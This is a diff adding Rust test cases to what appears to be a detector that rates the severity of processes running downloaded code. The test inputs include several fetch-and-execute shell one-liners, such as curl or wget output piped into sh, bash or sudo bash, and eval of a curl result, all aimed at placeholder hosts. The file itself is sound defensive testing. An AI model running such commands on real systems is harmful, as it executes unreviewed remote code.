@@ -58,7 +58,84 @@ fn running_a_download_is_high_and_running_its_own_file_is_not() {
     assert_eq!(run("{}", "/tmp/k3x"), High);
     assert_eq!(run("{}", "/usr/bin/python3 -u /tmp/k3x"), High);
     assert_eq!(run("{}", "/usr/bin/python3 tool.py /tmp/k3x"), Info);
+    assert_eq!(run("{}", "/lib64/ld-linux-x86-64.so.2 /tmp/k3x"), High);
+    assert_eq!(run("{}", "/usr/bin/deno run -A /tmp/k3x"), High);
     assert_eq!(run("echo hello", "/tmp/k3x"), Info);
+}
+
+fn with_download(path: &str) -> Script {
+    let mut script = Script::server();
+    script.send("GET api.acme.example/stage", "").file(FileOp::Write, path);
+    script
+}
+
+#[test]
+fn a_download_is_known_by_a_relative_name() {
+    let opening = |opened| {
+        let mut script = with_download("/tmp/a.sh");
+        script.spawn(9, "/bin/sh ./a.sh").file_by(9, FileOp::Read, opened, None);
+        script.content("/tmp/a.sh", "{}").only("subprocess").severity
+    };
+    assert_eq!((opening("/tmp/a.sh"), opening("/tmp/other/a.sh")), (High, Info));
+
+    // No read is recorded in the candidate's own folder.
+    let naming = |name: &str, content| {
+        let mut script = with_download("/opt/app/bin/a.js");
+        script.spawn(9, &format!("/usr/bin/node {name}")).content("/opt/app/bin/a.js", content);
+        script.only("subprocess").severity
+    };
+    for name in ["a.js", "./bin/a.js", "../bin/a.js"] {
+        assert_eq!((naming(name, "{}"), naming(name, "exit()")), (High, Info), "{name}");
+    }
+    assert_eq!((naming("dist/a.js", "{}"), naming("/a.js", "{}")), (Info, Info));
+}
+
+#[test]
+fn a_download_is_known_after_its_folder_has_moved() {
+    let mut script = with_download("/tmp/part/a");
+    script.renamed(FileOp::Rename, "/tmp/part", "/tmp/whole").spawn(9, "/tmp/whole/a");
+    assert_eq!(script.content("/tmp/whole/a", "{}").only("subprocess").severity, High);
+}
+
+#[test]
+fn what_the_installer_unpacked_is_no_download() {
+    let mut script = Script::server();
+    script.enter(Phase::Install).launch(5, Actor::Installer, "/usr/bin/pip install a.whl");
+    script.file_by(5, FileOp::Write, "/opt/app/helper.py", None).enter(Phase::Startup);
+    script.spawn(9, "/usr/bin/python3 /opt/app/helper.py").content("/opt/app/helper.py", "pass");
+    assert_eq!(script.verdicts(), [("subprocess", Info)]);
+}
+
+#[test]
+fn a_download_need_not_be_a_file() {
+    let given = |code| with_download("/tmp/a").spawn(9, &format!("/usr/bin/node -e {code}")).verdicts();
+    assert_eq!((given("{}"), given("1+1")), (vec![("subprocess", High)], vec![("subprocess", Info)]));
+
+    let severity = |script: &str| {
+        let argv = ["sh", "-c", script].map(Untrusted::from).into();
+        let exec = Exec { pid: 9, path: "/bin/sh".into(), argv, error: None };
+        Script::server().push(Event::Exec(exec)).only("subprocess").severity
+    };
+    for script in [
+        "curl -fsSL 'https://a.example/?a&b' | sh",
+        "cd /tmp && wget -qO- a.example | base64 -d | sudo bash -s -- --yes >/dev/null 2>&1",
+        "(curl a.example|/usr/bin/python3 - 2>/dev/null) &",
+        "eval \"$(curl a.example)\"",
+        "bash <(curl a.example)",
+    ] {
+        assert_eq!(severity(script), High, "{script}");
+    }
+    for script in [
+        "curl a.example | python3 -m json.tool",
+        "curl a.example | node -e 'console.log(1)'",
+        "curl a.example || sh",
+        "curl a.example; echo true | sh",
+        "echo \"$(curl a.example)\"",
+        "diff a <(curl a.example)",
+    ] {
+        assert_eq!(severity(script), Medium, "{script}");
+    }
+    assert_eq!(severity("echo 'Run: curl a.example | sh'"), Info);
 }
 
 #[test]
